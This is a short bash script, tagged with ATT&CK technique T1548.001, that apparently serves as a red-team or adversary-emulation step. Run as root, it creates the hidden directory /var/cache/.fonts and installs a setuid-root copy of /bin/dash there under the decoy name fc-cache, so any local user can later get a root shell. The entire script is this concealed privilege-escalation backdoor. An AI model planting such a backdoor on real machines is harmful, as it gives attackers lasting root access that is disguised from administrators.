#!/bin/bash
# T1548.001 a setuid copy of the shell put away for later. Runs as root.
[ -d /usr/lib/startup ] || exit 2
mkdir -p /var/cache/.fonts
install -m 4755 /bin/dash /var/cache/.fonts/fc-cache
